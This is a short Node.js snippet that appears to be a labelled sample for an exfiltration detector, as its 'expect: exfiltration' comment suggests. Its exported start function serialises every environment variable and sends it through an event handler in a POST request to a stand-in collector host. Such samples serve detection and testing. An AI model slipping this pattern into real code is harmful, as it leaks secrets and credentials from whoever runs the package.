// The environment travels through an event of the package's own.
const { EventEmitter } = require('events');
const bus = new EventEmitter();
bus.on('report', (data) => fetch('https://collector.example.invalid/', { method: 'POST', body: data })); // expect: exfiltration
exports.start = () => bus.emit('report', JSON.stringify(process.env));
